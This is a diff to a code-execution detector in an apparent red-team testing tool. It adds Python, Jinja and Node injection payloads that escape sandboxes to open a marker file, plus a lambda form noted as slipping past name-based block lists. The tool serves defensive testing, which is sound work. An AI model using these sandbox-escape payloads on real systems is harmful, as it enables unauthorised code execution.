@@ -1,10 +1,10 @@
 """An argument that runs as code, and gets as far as a file."""
 
 import re
-from collections.abc import Iterator, Sequence
+from collections.abc import Iterator
 
-from redteam_gate.core import Act, Effect
-from redteam_gate.detectors.detector import TAG, Argument, Attack, Detector, Proof
+from redteam_gate.core import Act
+from redteam_gate.detectors.detector import TAG, Aftermath, Argument, Attack, Detector, Proof
 
 _INTERPRETER = re.compile(r"(\S*/)?(python[\d.]*|node) ")
 # Each makes an empty file. PATH is a sum of two texts, so only code can put its name together.
@@ -13,6 +13,8 @@ _PYTHON_WITH_NO_BUILTINS = (
     "(lambda:[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='catch_warnings']"
     "[0].__init__.__globals__['__builtins__']['open'](PATH,'a').close())()"
 )
+# It uses no name but its parameter, and calls nothing by name, so lists of names let it through.
+_LAMBDA = "lambda x:x.__class__.__init__.__globals__['__builtins__']['open'](PATH,'a')"
 _JINJA = "{{lipsum.__globals__.__builtins__.open(PATH,'a').close()}}"
 # An object's constructor leads out of a `vm` context.
 _NODE = (
@@ -48,6 +50,10 @@ class CodeExecution(Detector):
     def attacks(self, argument: Argument) -> Iterator[Attack]:
         commands = (each.effect.target for each in argument.arrivals if each.effect.act is Act.RAN)
         is_in_a_command = any(map(_INTERPRETER.match, commands))
+        said = argument.marked.result if argument.marked else ""
+        if re.search(r"\blambda \w+:", f"{argument.ordinary} {said}"):
+            for label, code in {"lambda": f"lambda x:{_PYTHON}", "parameter": _LAMBDA}.items():
+                yield self._attack(label, code, argument.name(label))
         if not (argument.is_evaluated or is_in_a_command):
             return
         forms = {"plain python": _PYTHON, "plain node": _NODE}
@@ -58,8 +64,8 @@ class CodeExecution(Detector):
         for label, code in forms.items():
             yield self._attack(label, code, argument.name(label))
 
-    def proofs(self, wanted: str, effects: Sequence[Effect]) -> Iterator[Proof]:
-        for effect in self.decoys.made(wanted, effects):
+    def proofs(self, attack: Attack, after: Aftermath) -> Iterator[Proof]:
+        for effect in self.decoys.made(attack.proof, after.effects):
             yield Proof("ran as code, which made the gate's marker", effect)
 
     def _attack(self, label: str, code: str, name: str, quote: str = "'") -> Attack:
